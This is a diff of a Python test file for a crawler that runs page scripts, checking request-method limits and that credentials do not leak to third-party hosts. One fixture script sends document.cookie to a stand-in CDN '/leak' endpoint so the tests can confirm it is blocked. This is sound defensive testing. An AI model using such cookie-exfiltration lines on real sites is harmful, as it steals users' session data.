@@ -11,7 +11,7 @@ from hypothesis import strategies as st
 
 from sites import Reply, article, by_path, cli, prose, redirect, searchable
 from threshr.rendering.shells import Outline, is_plainly_static, tree_of
-from threshr.urls.harm import is_harmful
+from threshr.urls.harm.addresses import is_command
 from threshr.urls.normalise import Normaliser
 
 NOTICE = "We're sorry but Handbook doesn't work properly without JavaScript enabled. Please enable it to continue."
@@ -173,8 +173,8 @@ def test_scripts_reach_no_other_private_server(serve, crawled):
     assert set(site.paths) == {"/robots.txt", "/", "/hop", "/last"}
 
 
-def test_with_credentials_a_script_may_only_get_unless_the_host_allows_more(serve, crawled, monkeypatch):
-    monkeypatch.setenv("FARM_TOKEN", "sesame")
+def test_with_credentials_a_script_may_only_get_unless_the_host_allows_more(serve, crawled, secret_variable):
+    secret_variable("FARM_TOKEN", "sesame")
     library = script("fetch('/read'); fetch('/write', {method: 'PUT'}); fetch(`${CDN}/leak?${document.cookie}`)")
     robots = "User-agent: *\nDisallow: /no.js"
     cdn = serve({"/latest.js": redirect("/1.js", 302), "/1.js": library, "/robots.txt": robots})
@@ -186,9 +186,9 @@ def test_with_credentials_a_script_may_only_get_unless_the_host_allows_more(serv
     settings |= {f'hosts."{lenient.host}".script_methods': ["PUT"], "dask.scheduler": "local", "dask.workers": 1}
     settings |= {"fetch.allow_private": True}
     crawled(strict, lenient, settings=settings)
-    assert strict.paths == ["/robots.txt", "/", "/read"]
+    assert strict.paths == ["/robots.txt", "/", "/read", "/", "/read"]  # the second time, as a stranger
     assert set(lenient.paths) == {*strict.paths, "/write"}
-    assert {asked.headers["Authorization"] for asked in strict.log} == {"Bearer sesame"}
+    assert [asked.headers.get("Authorization") for asked in strict.log] == [*["Bearer sesame"] * 3, None, None]
     assert set(cdn.paths) == {"/robots.txt", "/latest.js", "/1.js"}
     assert not any({"Authorization", "Cookie"} & asked.headers.keys() for asked in cdn.log)
 
@@ -254,4 +254,4 @@ def test_a_route_has_one_spelling_and_a_static_link_has_none(href):
     if url := normalise.resolve_route("http://a.test/", href):
         assert normalise(url) == url
         assert url.partition("#")[2][:1] in ("", "/", "!")
-        assert not is_harmful(url)
+        assert not is_command(url)
